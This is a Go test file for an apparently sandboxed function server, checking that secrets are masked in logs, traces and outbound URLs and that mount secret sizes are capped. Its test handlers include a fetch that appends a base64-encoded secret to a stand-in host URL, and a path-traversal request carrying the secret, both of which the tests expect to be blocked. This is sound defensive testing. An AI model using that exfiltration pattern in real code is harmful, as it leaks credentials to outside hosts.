package dispatch_test

import (
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/paddock-sandbox/paddock/server/internal/nodetest"
)

func TestSecretsAreMaskedHoweverTheyAreEscaped(t *testing.T) {
	t.Parallel()
	n := nodetest.Start(t)
	n.Mount("callee", `(msg) => console.log(msg.body)`, "")
	for _, secret := range []string{
		"-----BEGIN KEY-----\n" + strings.Repeat("hidden"+strings.Repeat("A", 30)+"\r\n", 2) + "-----END KEY-----\n",
		`{"type": "account", "key": "hidden\nhidden"}`,
		"{\n  \"key\": \"hidden\\nhidden\"\n}",
		"hidden/ü\n\"a\"\t'b' `c`",
	} {
		n.PutSecret("key", secret)
		n.Mount("h", `(_, { secrets, request }) => {
			console.log(secrets);
			request("own", { url: "/callee", body: secrets });
			for (const [grant, url] of [[secrets.KEY, "/"], ["own", "/" + secrets.KEY], ["own", "/../" + secrets.KEY]])
				try { request(grant, { url }) } catch (error) { console.log(error.message) }
		}`, `{"secrets": {"KEY": "key"}, "grants": {"own": {"prefix": {"path": "/"}}}}`)
		records := n.Trace(n.Answer("/h", "").TraceId)
		require.Len(t, records, 12)
		for _, record := range records {
			assert.NotContains(t, record.String(), "hidden")
		}
	}
}

func TestAMountsSecretsTogetherHaveASize(t *testing.T) {
	t.Parallel()
	n := nodetest.Start(t)
	const five = `"secrets": {"A": "key", "B": "key", "C": "key", "D": "key", "E": "key"}`
	large := strings.Repeat("x", 64<<10)
	n.PutSecret("key", large)
	ref := n.Mount("four", "(_, ctx) => String(ctx.secrets.D.length)", `{"secrets": {"A": "key", "B": "key", "C": "key", "D": "key"}}`).Ref
	assert.Equal(t, "65536", n.Answer("/four", "").GetText())
	put := `{"path": "/five", "ref": "` + ref + `", ` + five + `}`
	assert.Contains(t, n.REST("PUT", "T/mounts/five", put).Problem(422, "validation_failed").Detail, "256 KiB")

	n.PutSecret("key", "small")
	n.REST("PUT", "T/mounts/five", put).OK()
	assert.Contains(t, n.REST("PUT", "T/secrets/key", `{"value": "`+large+`"}`).Problem(422, "validation_failed").Detail, `mount "five"`)
}

func TestSecretsAreMaskedInTheURLOfACall(t *testing.T) {
	t.Parallel()
	n := nodetest.Start(t)
	const secret = "Unseen-Front/Unseen-Back"
	n.PutSecret("key", secret)
	n.Mount("h", `async (_, { secrets: { KEY } }) => {
		await fetch("https://denied.invalid/" + btoa(KEY)).catch(() => {});
		await fetch("https://" + KEY);
	}`, `{"secrets": {"KEY": "key"}, "grants": {"fetch": {"httpOut": {"hosts": ["granted.invalid"]}}}}`)
	p := n.Failure("/h", "")
	assert.Equal(t, `grant "fetch" does not allow ***`, p.Detail)
	records := n.Trace(p.TraceId)
	require.Len(t, records, 3)
	assert.Equal(t, "https://denied.invalid/***", records[0].Outbound.Url)
	for _, record := range records {
		assert.NotContains(t, strings.ToLower(record.String()), "unseen")
	}
}
